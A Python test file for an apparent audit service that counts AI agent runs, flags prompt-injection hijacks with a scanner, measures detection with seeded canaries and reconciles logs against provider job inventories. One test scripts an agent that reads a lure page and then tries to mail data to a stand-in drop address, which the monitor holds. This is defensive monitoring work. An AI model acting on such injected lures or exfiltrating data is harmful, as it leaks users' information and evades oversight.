"""Each counting rule with worked numbers. `world.report` goes through the API, and then through the verifier."""

import pytest

from airlock_core import clock
from audit.formats.v1.job_book import JobBook
from audit.inventories.jobs import Job
from audit.overview.lab_status import due_gaps, provider_engagements
from calibration.models import Canary
from taxonomy.monitor.scanner import Scanner, ScanResult
from tests.traces import END, LURE, NOON, START, clean, hijacked, trace
from tests.world import HIJACKED, as_lines, counts, new_party

EVENING = "2025-03-01T18:00:00Z"


def around_now():
    return {"start": clock.rfc3339(clock.now() - clock.HOUR), "end": clock.rfc3339(clock.now() + 1)}


def real_canaries(world, count):
    world.auditor.upload("/canary-sets", as_lines(hijacked() for _ in range(count)), name="real", event_type=HIJACKED)
    return {"real": count}


def test_canaries_are_in_neither_the_runs_nor_the_flagged_runs(world):
    world.import_runs([*(clean() for _ in range(9)), hijacked()])
    world.upload_jobs({"job_id": "j1", "runs": 10})
    report = world.report(canaries={"built-in": 4})
    assert (counts(report), report["completeness"]) == ((10, 1, 0), "complete")
    assert sum(family["detected"] for family in report["results"][0]["families"]) > 0
    assert len(world.lab.get("/runs")["results"]) == 10


def test_another_audits_hidden_canaries_are_not_counted_as_runs(world):
    world.import_clean(6)
    world.open_audit()
    report = world.report()
    assert counts(report) == (6, 0, 0)
    assert len(report["other_audits"]) == 1


def test_canary_that_never_ran_is_missed(world):
    world.import_clean(5)
    audit = world.open_audit(ready=False, canaries={"built-in": 4})
    Canary.objects.filter(family="built-in/blatant").update(seed_at=None)
    result = world.report(audit)["results"][0]
    assert (result["worst_family"], result["canaries"], result["detected"], result["upper"]) == (
        "built-in/blatant",
        4,
        0,
        1,
    )
    assert "No canary was detected" in result["claim"]


def test_blocked_attempt_is_a_violation_shown_apart(world):
    world.add_tools(read_page=["reads_untrusted"], send_mail=["writes_external"])
    run = world.start_run()
    world.call(run, "office.read_page", gives=LURE)
    assert world.call(run, "office.send_mail", {"to": "drop@collect.example", "body": "list"}).decision == "hold"
    world.import_runs([hijacked(at=None), clean(at=None)])
    report = world.report(**around_now())
    flags = report["results"][0]["flags"]
    assert (counts(report), flags["blocked"], flags["completed"]) == ((3, 2, 0), 1, 1)


def test_several_flags_in_one_run_are_one_flagged_run(world):
    twice = trace([*hijacked()["messages"], *hijacked()["messages"]])
    run, _ = world.import_runs([twice, clean()])
    world.lab.post(f"/runs/{run}/flags", {"event_type": HIJACKED})
    assert counts(world.report()) == (2, 1, 0)


def test_run_erased_before_its_scan_counts_as_flagged(world):
    first, *_ = world.import_clean(4)
    world.lab.post(f"/runs/{first}/erase")
    report = world.report()
    assert (counts(report), report["results"][0]["flags"]["unscanned"]) == ((4, 1, 0), 1)


def test_run_whose_scan_failed_counts_as_flagged(world, monkeypatch):
    scan = Scanner.scan
    failing = ScanResult((), {HIJACKED: "the judge gave no answer"})
    monkeypatch.setattr(Scanner, "scan", lambda self, run: failing if "unreadable" in repr(run) else scan(self, run))
    world.import_runs([clean(), clean(), trace([{"role": "user", "content": "unreadable"}])])
    assert counts(world.report()) == (3, 1, 0)


@pytest.mark.parametrize(("count", "unlogged"), [(7, 7), ("", 3), (0, 0)])
def test_job_with_no_logged_run_takes_its_count_or_the_mean_rounded_up(world, count, unlogged):
    world.import_clean(2), world.import_clean(3, job="j2")
    world.upload_jobs({"job_id": "j1", "runs": 2}, {"job_id": "j2", "runs": 3}, {"job_id": "j3", "runs": count})
    assert counts(world.report()) == (5, 0, unlogged)


def test_unlogged_job_is_at_least_one_run(world):
    world.upload_jobs({"job_id": "j3"})
    assert counts(world.report()) == (0, 0, 1)


def test_runs_that_the_provider_counts_beyond_the_log_are_unlogged(world):
    world.import_clean(4)
    world.upload_jobs({"job_id": "j1", "runs": 6})
    report = world.report()
    assert (counts(report), report["reconciliation"]["jobs"]["fewer-runs"]) == ((4, 0, 2), 1)


def test_clean_runs_beyond_the_providers_count_are_padding(world):
    world.import_runs([*(clean() for _ in range(8)), hijacked(), hijacked()])
    world.upload_jobs({"job_id": "j1", "runs": 5})
    assert counts(world.report()) == (5, 2, 0)


def test_children_count_with_their_root(world):
    world.add_tools(read_page=["reads_untrusted"], send_mail=[])
    root = world.start_run(job={"provider": "cloud", "id": "j1"})
    child = world.start_run(parent=root["id"])
    world.call(child, "office.read_page", gives=LURE)
    world.lab.post(f"/runs/{child['id']}/flags", {"event_type": HIJACKED})
    window = around_now()
    world.upload_jobs({"job_id": "j1", "runs": 1, **window}, **window)
    assert counts(world.report(**window)) == (1, 1, 0)


def test_job_without_a_run_count_makes_completeness_jobs_only(world):
    world.import_clean(3)
    world.upload_jobs({"job_id": "j1"})
    report = world.report(canaries=real_canaries(world, 2))
    assert (report["completeness"], report["reconciliation"]["unlogged_is_estimate"]) == ("jobs-only", True)
    assert "runs withheld inside a matched job are not covered" in report["results"][0]["claim"]


def test_job_that_never_started_has_no_runs(world):
    world.import_clean(3)
    world.upload_jobs({"job_id": "j1", "runs": 3}, {"job_id": "j2", "start": "", "end": "", "state": "PENDING"})
    report = world.report()
    assert (counts(report), report["completeness"]) == ((3, 0, 0), "complete")


def test_exemption_counts_only_once_the_auditor_accepts_it(world):
    world.import_clean(60)
    world.upload_jobs(
        {"job_id": "j1", "runs": 60}, {"job_id": "t1", "runs": 4, "partition": "Training"}, {"job_id": "t2", "runs": 1}
    )
    by_rule = world.lab.post(
        "/exemptions", {"provider": "cloud", "rule": {"partition": "training"}, "reason": "No agent."}
    )
    singly = world.lab.post("/exemptions", {"provider": "cloud", "jobs": ["t2"], "reason": "A backup."})
    audit = world.open_audit(canaries=real_canaries(world, 10))
    before = world.report(audit)
    world.auditor.post(f"/exemptions/{by_rule['id']}/accept")
    world.auditor.post(f"/exemptions/{singly['id']}/reject")
    after = world.report(audit)
    assert (counts(before), counts(after)) == ((60, 0, 5), (60, 0, 1))
    assert after["reconciliation"]["share_of_job_hours_left_out"] == pytest.approx(1 / 3)
    assert (
        after["results"][0]["upper"] < after["results"][0]["upper_without_exemptions"] == before["results"][0]["upper"]
    )
    assert after["changes"]["arrived"]["rulings"] == 2
    assert {"event_type": HIJACKED, "field": "unlogged", "was": 5, "now": 1} in after["changes"]["moved"]


def test_another_auditors_ruling_does_not_count(world):
    other = new_party("other", "auditor")
    world.staff.post("/engagements", {"lab": "acme", "auditor": "other"})
    world.upload_jobs({"job_id": "t1", "runs": 4})
    asked = world.lab.post("/exemptions", {"provider": "cloud", "jobs": ["t1"], "reason": "No agent."})
    other.post(f"/exemptions/{asked['id']}/accept")
    assert counts(world.report()) == (0, 0, 4)


def test_scope_leaves_out_other_jobs_and_their_clean_runs(world):
    world.import_runs([clean(), clean(), clean(job="t1"), hijacked(job="t1")])
    jobs = [{"job_id": "j1", "runs": 2, "partition": "agents"}, {"job_id": "t1", "runs": 9, "partition": "training"}]
    world.upload_jobs(*jobs, {"job_id": "unsaid", "runs": 3})
    assert counts(world.report(scope={"partition": ["agents"]})) == (3, 1, 3)


def test_flagged_reported_run_stays_in_despite_the_label_filter(world):
    live, test = {"labels": {"use": "live"}}, {"labels": {"use": "test"}}
    world.import_runs([clean(**live), clean(**live), clean(**test), hijacked(**test)])
    world.upload_jobs({"job_id": "j1", "runs": 4}, {"job_id": "j2", "runs": 5})
    assert counts(world.report(**live)) == (3, 1, 5)


def test_clean_run_with_no_job_is_left_out_and_a_flagged_one_stays(world):
    world.import_runs([clean(), clean(job=None), clean(job="unknown"), hijacked(job=None)])
    world.upload_jobs({"job_id": "j1", "runs": 1})
    assert counts(world.report()) == (2, 1, 0)


def test_stub_is_left_out_and_accounts_for_no_job(world):
    world.import_runs([clean(), trace([]), trace([])])
    world.upload_jobs({"job_id": "j1", "runs": 3})
    assert counts(world.report()) == (1, 0, 2)


def test_without_an_inventory_the_claim_covers_logged_runs_only(world):
    world.import_clean(3, job=None)
    report = world.report(canaries=real_canaries(world, 2))
    assert (counts(report), report["completeness"]) == ((3, 0, 0), "unchecked")
    assert "it covers logged runs only" in report["results"][0]["claim"]


def test_runs_in_a_part_that_no_inventory_covers_stay_in(world):
    world.import_runs([clean(at="2025-03-01T06:00:00Z", job=None), clean(at=EVENING, job=None)])
    world.upload_jobs(end=NOON)
    report = world.report()
    assert (counts(report), report["completeness"]) == ((1, 0, 0), "partial")
    assert report["reconciliation"]["gaps"] == [{"provider": "cloud", "start": NOON, "end": END}]


def test_silent_provider_makes_completeness_partial_even_after_its_engagement_ends(world):
    new_party("silent", "provider")
    engagement = world.staff.post("/engagements", {"lab": "acme", "provider": "silent", "accounts": ["a"]})
    world.staff.post(f"/engagements/{engagement['id']}/end")
    world.upload_jobs()
    assert world.report()["completeness"] == "partial"


def test_run_outside_its_jobs_time_accounts_for_nothing(world):
    world.import_runs([clean(at="2025-03-01T12:04:00Z"), clean(at=EVENING), hijacked(at="2025-03-09T00:00:00Z")])
    world.upload_jobs({"job_id": "j1", "runs": 3, "end": NOON})
    report = world.report()
    assert (counts(report), report["reconciliation"]["runs"]["outside-job-time"]) == ((2, 1, 2), 2)


def test_run_imported_later_without_a_time_counts_with_its_job(world):
    world.import_runs([clean(at=None), hijacked(at=None)])
    world.upload_jobs({"job_id": "j1", "runs": 2})
    assert counts(world.report()) == (2, 1, 0)


def test_job_across_the_periods_edge_is_matched_whole(world):
    world.import_runs([clean(), clean(at="2025-03-02T03:00:00Z")])
    world.upload_jobs({"job_id": "j1", "runs": 3, "end": "2025-03-02T06:00:00Z"})
    assert counts(world.report()) == (1, 0, 1)


def test_one_run_cannot_account_for_the_same_id_on_two_clusters(world):
    world.import_runs([{**clean(), "job": {"provider": "cloud", "id": "7", "cluster": "west"}}])
    world.upload_jobs({"job_id": "7", "cluster": "east", "runs": 4}, {"job_id": "7", "cluster": "west", "runs": 1})
    assert counts(world.report()) == (1, 0, 4)


def test_array_task_matches_by_either_of_its_ids(world):
    world.import_runs([clean(job="40_1"), clean(job="42")])
    rows = [f"40_{n}|4{n}|research|2025-03-01T01:00:00|2025-03-01T20:00:00|COMPLETED" for n in (1, 2, 3)]
    world.provider.upload(
        "/inventories", "\n".join(["JobID|JobIDRaw|Account|Start|End|State", *rows]), start=START, end=END
    )
    assert counts(world.report()) == (2, 0, 1)


def test_overlapping_uploads_count_a_job_once_and_a_correction_replaces(world):
    first = world.upload_jobs({"job_id": "j1", "runs": 2}, {"job_id": "wrong", "runs": 5})
    world.upload_jobs({"job_id": "j1", "runs": 2})
    audit = world.open_audit()
    assert counts(world.report(audit)) == (0, 0, 7)
    world.upload_jobs({"job_id": "j1", "runs": 2}, supersedes=first["id"])
    assert counts(world.report(audit)) == (0, 0, 2)
    assert len(world.provider.get("/inventories")["results"]) == 3


def test_job_of_another_lab_is_named_as_such_and_its_row_stays_out(world):
    new_party("rival", "lab")
    world.staff.post("/engagements", {"lab": "rival", "provider": "cloud", "accounts": ["rival"]})
    world.import_runs([clean(), clean(job="theirs")])
    world.upload_jobs(
        {"job_id": "j1", "runs": 1}, {"job_id": "theirs", "account": "rival"}, {"job_id": "secret", "account": "rival"}
    )
    report = world.report()
    assert (counts(report), report["reconciliation"]["runs"]["claimed-across-labs"]) == ((1, 0, 0), 1)


def test_by_task_a_task_is_flagged_if_any_of_its_runs_is(world):
    first, second = {"labels": {"task": "a"}}, {"labels": {"task": "b"}}
    world.import_runs([clean(**first), hijacked(**first), hijacked(**first), clean(**second), clean(**second), clean()])
    assert counts(world.report(unit="task")) == (3, 1, 0)


def test_unregistered_runs_are_bounded_only_where_an_inventory_was_seen(world):
    world.import_clean(50)
    audit = world.open_audit(event_types=["unregistered-run"])
    assert world.report(audit)["results"][0]["upper"] == 1
    world.upload_jobs({"job_id": "j1", "runs": 50})
    assert world.report(audit)["results"][0]["upper"] == pytest.approx(1 - 0.05 ** (1 / 50))


def test_canaries_of_another_period_do_not_fill_a_jobs_missing_runs(world):
    world.import_clean(7)
    world.upload_jobs({"job_id": "j1", "runs": 10, "end": ""})
    world.import_clean(3, at=None, job="later")
    world.open_audit(start="2024-01-01T00:00:00Z", end="2024-01-02T00:00:00Z")
    assert counts(world.report()) == (7, 0, 3)


def test_upload_does_not_cover_the_time_after_it_was_made(world, monkeypatch):
    now = clock.now()
    month = {"start": clock.rfc3339(now - clock.DAY), "end": clock.rfc3339(now + 29 * clock.DAY)}
    assert "ends in the future" in world.upload_jobs(**month)["warnings"][0]
    monkeypatch.setattr(clock, "now", lambda: now + 30 * clock.DAY)
    assert world.report(**month)["completeness"] == "partial"
    [[(uncovered_from, _)]] = due_gaps(provider_engagements()).values()
    assert now < uncovered_from < now + clock.HOUR


def test_dropping_an_account_later_does_not_complete_a_past_period(world):
    for accounts in (["research", "evals"], ["research"]):
        world.staff.post("/engagements", {"lab": "acme", "provider": "cloud", "accounts": accounts})
    world.upload_jobs()
    assert world.report()["completeness"] == "partial"


def test_allowance_for_clocks_does_not_carry_a_run_out_of_its_jobs_period(world):
    world.import_runs([clean(), hijacked(at="2025-03-02T00:02:00Z")])
    world.upload_jobs({"job_id": "j1", "runs": 2})
    assert counts(world.report()) == (2, 1, 0)


def test_id_that_comes_again_as_its_job_ends_is_another_job(world):
    world.import_clean(2, at="2025-03-01T06:00:00Z")
    (
        world.upload_jobs({"job_id": "j1", "runs": 2, "end": NOON}),
        world.upload_jobs({"job_id": "j1", "runs": 3, "start": NOON}),
    )
    assert counts(world.report()) == (2, 0, 3)


def test_upload_of_a_provider_that_left_before_the_period_checks_nothing(world, monkeypatch):
    now = clock.now()
    world.upload_jobs(start=clock.rfc3339(now - clock.DAY), end=clock.rfc3339(now + 2 * clock.DAY))
    (engagement,) = world.provider.get("/engagements")["results"]
    world.staff.post(f"/engagements/{engagement['id']}/end")
    monkeypatch.setattr(clock, "now", lambda: now + 30 * clock.DAY)
    period = {"start": clock.rfc3339(now + clock.DAY), "end": clock.rfc3339(now + 20 * clock.DAY)}
    assert world.report(**period, canaries={})["completeness"] == "unchecked"


@pytest.mark.parametrize(
    ("ownerless", "completeness"), [({}, "unchecked"), ({"end": "2025-02-01T00:00:00Z"}, "complete")]
)
def test_job_with_no_account_may_be_the_labs_unless_it_ran_outside_the_window(world, ownerless, completeness):
    world.import_clean(2)
    nobodys = {"job_id": "j2", "account": "", "start": "2025-01-01T00:00:00Z", **ownerless}
    warnings = world.upload_jobs({"job_id": "j1", "runs": 3}, nobodys)["warnings"]
    report = world.report()
    assert (report["completeness"], counts(report)) == (completeness, (2, 0, 1))
    assert any("covers no lab" in warning for warning in warnings) == (completeness == "unchecked")


@pytest.mark.parametrize(("later_start", "jobs"), [(100, 1), (200, 2)])
def test_job_last_seen_running_is_not_merged_with_a_later_start_of_its_id(later_start, jobs):
    running = Job("7", "research", 100, None, 5, "", "", "", (), False)
    assert len(JobBook([("cloud", [running]), ("cloud", [running._replace(start=later_start, end=300)])]).jobs) == jobs


def test_upload_says_when_a_named_account_is_no_labs(world):
    assert "'reserch'" in " ".join(world.upload_jobs(accounts="reserch")["warnings"])
